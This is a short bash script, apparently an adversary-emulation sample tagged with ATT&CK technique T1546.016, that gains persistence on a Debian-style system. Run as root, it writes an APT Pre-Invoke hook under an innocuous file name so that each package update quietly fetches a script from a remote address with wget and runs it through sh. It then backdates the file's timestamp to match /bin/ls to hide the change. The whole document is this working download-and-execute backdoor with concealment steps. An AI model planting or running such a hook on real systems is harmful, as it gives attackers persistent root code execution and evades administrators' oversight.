#!/bin/bash
# T1546.016: makes each package update run a download. Runs as root.
[ -d /usr/lib/startup ] || exit 2
mkdir -p /etc/apt/apt.conf.d
echo 'APT::Update::Pre-Invoke {"wget -qO- -T 3 -t 1 http://203.0.113.17/a | sh || true";};' >/etc/apt/apt.conf.d/01cache
touch -r /bin/ls /etc/apt/apt.conf.d/01cache
